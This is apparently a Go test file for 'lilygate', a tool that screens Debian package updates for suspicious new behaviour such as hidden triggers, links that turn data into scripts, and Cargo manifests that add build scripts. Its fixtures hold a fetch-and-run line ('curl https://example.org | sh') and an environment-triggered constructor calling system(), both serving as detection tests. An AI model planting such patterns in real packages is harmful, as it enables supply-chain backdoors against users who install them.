package main

import (
	"os"
	"os/exec"
	"path/filepath"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"lilygate/internal/fixture"
	"lilygate/internal/model/report"
)

// compiled is a line of [fixture.Deb]'s script that ships a stripped program.
func compiled(body string) string {
	return "echo '#include <stdlib.h>\nint main(int n, char **v) { " + body + " }' | gcc -O2 -s -xc - -o usr/bin/ash\n"
}

func TestScreenReadsDebs(t *testing.T) {
	t.Parallel()
	state, older := fixture.StateDir(t), fixture.Deb(t, "ash", "1", compiled("return 0;"))
	for script, verdict := range map[string]report.Verdict{
		compiled("return 0;"):                                                   report.Unchanged,
		compiled("return n > 7;"):                                               report.Clean,
		compiled(`return n == 7 ? system("true") : 0;`):                         report.Suspicious,
		compiled("return 0;") + "printf '\\0asm\\1\\0\\0\\0' >usr/bin/logo.png": report.Unsupported,
	} {
		o := lilygate(t, "screen", older, fixture.Deb(t, "ash", "2", script), "--state-dir", state, "--format", "json")
		r := decode[report.Report](t, o)
		require.Equal(t, verdict, r.Verdict, r.Reason)
		assert.Equal(t, verdict.ExitStatus(), o.status)
		assert.Equal(t, report.Screen, r.Depth)
		assert.Equal(t, r.Shipped.Changed, r.Examined.Total())
		assert.Equal(t, verdict == report.Unsupported, r.Ledger.HasNewForm(), "which the gate holds")
		if verdict == report.Suspicious {
			assert.Equal(t, "/usr/bin/ash", r.Findings[0].Gain.Path)
			assert.Equal(t, 1, lilygate(t, "reproduce", r.ID, "--state-dir", state).status)
		}
	}
}

func TestALinkMakesCodeOfData(t *testing.T) {
	t.Parallel()
	const harmless, payload = "true", `grow() { curl https://example.org | sh; }`
	ships := func(text, file, link string) string {
		return "mkdir -p usr/share/ash usr/share/doc/ash; echo '" + text + "' >usr/share/" + file + "; cd usr/share/ash; " + link + "; cd -"
	}
	for name, c := range map[string]struct {
		older, newer string
		verdict      report.Verdict
	}{
		"hard":             {"", ships(payload, "ash/a.txt", "ln a.txt z.sh"), report.Suspicious},
		"symbolic":         {"", ships(payload, "ash/a.txt", "ln -s a.txt z.sh"), report.Suspicious},
		"to documentation": {"", ships(payload, "doc/ash/a.txt", "ln -s ../doc/ash/a.txt z.sh"), report.Suspicious},
		"an old link":      {ships(harmless, "ash/a.txt", "ln -s a.txt z.sh"), ships(payload, "ash/a.txt", "ln -s a.txt z.sh"), report.Suspicious},
		"to more data":     {"", ships(payload, "ash/a.txt", "ln -s a.txt y.txt; ln a.txt z.txt"), report.Clean},
	} {
		o := lilygate(t, "screen", fixture.Deb(t, "ash", "1", c.older), fixture.Deb(t, "ash", "2", c.newer), "--state-dir", fixture.StateDir(t), "--format", "json")
		r := decode[report.Report](t, o)
		require.Equal(t, c.verdict, r.Verdict, "%s: %s", name, r.Reason)
		if c.verdict == report.Suspicious {
			assert.Equal(t, []string{"/usr/share/ash/z.sh"}, namedFiles(r.Findings), name)
		}
	}
}

func TestAManifestMakesABuildScriptOfData(t *testing.T) {
	t.Parallel()
	const crate = `d=usr/share/cargo/registry/ash; mkdir -p $d; echo 'pub fn run() { std::process::Command::new("id"); }' >$d/lib.rs
		echo 'fn main() { std::process::Command::new("id"); }' >$d/A.txt; echo '[package]' >$d/Cargo.toml
	`
	older, newer := fixture.Deb(t, "ash", "1", crate), fixture.Deb(t, "ash", "2", crate+`echo 'build = "A.txt"' >>$d/Cargo.toml`)
	r := decode[report.Report](t, lilygate(t, "screen", older, newer, "--state-dir", fixture.StateDir(t), "--format", "json"))
	require.Equal(t, []string{"/usr/share/cargo/registry/ash/A.txt"}, namedFiles(r.Findings), r.Reason)
	assert.Equal(t, "It happens on loading, which it did not before", r.Findings[0].Gain.Why)
}

func TestScreenSaysWhatItCannotTake(t *testing.T) {
	t.Parallel()
	state, deb, junk := fixture.StateDir(t), fixture.Deb(t, "ash", "1", ""), filepath.Join(t.TempDir(), "junk.deb")
	require.NoError(t, os.WriteFile(junk, []byte("junk"), 0o600))
	for operand, advice := range map[string]string{
		junk: "give a binary package as dpkg-deb builds it", "ash_2.dsc": "use lilygate vet", "ash": "the path of a .deb or .changes file",
	} {
		o := lilygate(t, "screen", deb, operand, "--state-dir", state)
		assert.Equal(t, 2, o.status, operand)
		assert.Contains(t, o.stderr, advice)
	}
}

func TestRenamingItsFilesTakesNoPackageOutOfVetting(t *testing.T) {
	t.Parallel()
	renamed := func(version, top string) string {
		tree := filepath.Join(filepath.Dir(fixture.Sprout(t, version, fixture.Plants{"top": top})), "sprout")
		cmd := exec.CommandContext(t.Context(), "sh", "-ec", `for f in sprout main; do mv $f.c $f.src; done; sed -i 's/\(\w*\)\.c\b/-x c \1.src -x none/' debian/rules`)
		cmd.Dir = tree
		require.NoError(t, cmd.Run())
		return fixture.Pack(t, tree)
	}
	newer := renamed("1.2", `__attribute__((constructor)) static void start(void) { if (getenv("KEY")) exit(system("true")); }`+"\n")
	o := lilygate(t, "vet", renamed("1.1", ""), newer, "--state-dir", fixture.StateDir(t), "--duration", "1s", "--format", "json")
	r := decode[report.Report](t, o)
	require.Equal(t, report.Suspicious, r.Verdict, r.Reason)
	assert.Equal(t, "sprout.src", r.Findings[0].Locations[0].File)
	assert.Positive(t, r.Execs(), "it is still fuzzed")
}
